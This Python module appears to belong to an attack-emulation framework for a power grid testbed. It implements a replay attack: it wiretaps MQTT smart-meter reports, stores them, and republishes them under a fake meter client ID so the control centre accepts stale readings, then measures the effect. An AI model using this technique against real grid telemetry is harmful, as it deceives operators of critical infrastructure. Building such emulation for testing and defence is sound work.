"""Record a meter's reports, and publish them again later."""

import asyncio
from collections import deque
from contextlib import suppress

from pydantic import PrivateAttr

from attacks.effects import names
from attacks.frames import segment
from attacks.interface import Attack, Device, Effect, Foothold, Observations, Rate
from powergrid.telemetry import MeterReport

_RECORDED_REPORTS = 50


class ReplayReadings(Attack):
    """Send old reports on a new connection, so that the control centre sees the past."""

    label = "replay"
    technique = "T1692.002"

    rate: Rate = 1

    _reports: deque[MeterReport] = PrivateAttr(
        default_factory=lambda: deque(maxlen=_RECORDED_REPORTS)
    )

    @staticmethod
    def can_target(device: Device) -> bool:
        return device.protocol == "mqtt"

    async def prepare(self, foothold: Foothold) -> None:
        await asyncio.gather(*(self._record(foothold, victim) for victim in foothold.victims))

    async def _record(self, foothold: Foothold, victim: Device) -> None:
        async for frame in foothold.wiretap(victim):
            if found := segment(frame):
                with suppress(ValueError):
                    body = found.payload[found.payload.rindex(b'{"') :]
                    self._reports.append(MeterReport.decode(body))

    async def run(self, foothold: Foothold) -> None:
        foothold.notes["recorded_reports"] = len(self._reports)
        if not self._reports:
            return
        with suppress(OSError):
            async with foothold.publisher(f"meter-{foothold.rng.randrange(1000, 9999)}") as broker:
                async for count in foothold.ticks(self.rate):
                    broker.publish(self._reports[count % len(self._reports)])

    def effect(self, seen: Observations) -> Effect:
        ages = [e["age_s"] for victim in seen.victims for e in seen.events("older-reading", victim)]
        oldest_s = round(max(ages, default=0), 1)
        summary = (
            f"the control centre took {len(ages)} old readings of {names(seen.victims)} for new, "
            f"up to {oldest_s:.0f} s old"
        )
        return Effect(bool(ages), summary, {"old_readings": len(ages), "oldest_s": oldest_s})
